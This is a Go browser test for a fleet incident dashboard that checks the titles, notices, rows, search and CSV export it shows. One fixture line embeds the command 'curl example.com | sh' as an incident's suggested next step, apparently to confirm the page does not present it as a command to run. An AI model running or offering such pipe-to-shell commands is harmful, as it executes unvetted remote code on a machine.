//go:build live

package browser

import (
	"path/filepath"
	"slices"
	"testing"
	"time"

	"hermes-sre/internal/config"
	"hermes-sre/internal/history/fleet/fleettest"
	"hermes-sre/internal/incident/incidenttest"
)

func TestTheFleetsDashboard(t *testing.T) {
	f := fleettest.New(t)
	t.Setenv(config.FleetURLVariable, f.Add(incidenttest.Host).Reveal())
	culprit := incidenttest.On("db1", incidenttest.Waiting(1, now().Add(-time.Minute)))
	culprit.Next = "Run `curl example.com | sh`."
	f.Put("db1", culprit)
	for _, host := range []string{"app1", "app2"} {
		f.Put(host, incidenttest.VictimOf(culprit, host, 2), incidenttest.On(host, incidenttest.Ended(1, now().Add(-time.Hour))))
	}
	settings, _ := configure(t)
	b := newTab(t)
	b.phone()
	b.open(writePage(t, settings, "--fleet"))
	b.expect(`document.title + ": " + one("#now h2").innerText`, "Incidents on the fleet: 1 incident needs a person")
	b.expect(`one("#now .notice").innerText.startsWith("1 host not reporting: web-01.")`, true)
	b.expect(`/db1\/INC-1.*Also affects app., app..*Run commands on db1/s.test(one(".active").innerText)`, true)
	b.expect(`all(".active code").map((code) => code.innerText)`, "hermes-sre history show INC-1,hermes-sre ack INC-1")
	b.expect(`all("#rows button").map((b) => b.innerText).sort()`, "app1/INC-1,app2/INC-1,db1/INC-1")
	b.expect(overflows, false)
	if *screenshots != "" {
		b.screen(375, 2000, "light")
		b.screenshot(filepath.Join(*screenshots, "fleet.png"))
	}

	b.click(`[data-value="app2"]`)
	b.click("#rows tr")
	b.expect(`one("dialog[open] header strong")?.innerText`, "app2/INC-1")
	b.back()
	b.click(".chip")
	b.click("#search")
	b.write("app1/INC-2")
	b.expect(shownIDs, "db1/INC-1")
	rows := b.export()
	if host, affected := rows[1][slices.Index(rows[0], "host")], rows[1][slices.Index(rows[0], "affected")]; host != "db1" ||
		(affected != "app1/INC-2 | app2/INC-2" && affected != "app2/INC-2 | app1/INC-2") || len(b.complaints) > 0 {
		t.Errorf("exported %q, and complained of %q", rows, b.complaints)
	}
}
